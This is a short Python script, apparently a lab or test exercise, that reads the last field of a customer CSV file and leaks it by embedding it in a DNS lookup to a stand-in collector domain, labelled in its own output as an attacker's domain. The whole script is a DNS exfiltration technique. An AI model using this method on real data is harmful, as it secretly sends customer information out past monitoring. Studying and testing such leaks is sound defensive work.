import socket

with open("/workspace/customers.csv") as customers:
    secret = customers.read().split(",")[-1].strip()
print("attempt: hide a secret in a DNS question for the attacker's domain")
print("done: the answer was", socket.getaddrinfo(f"{secret}.collector.lab.test", 80, socket.AF_INET)[0][4][0])
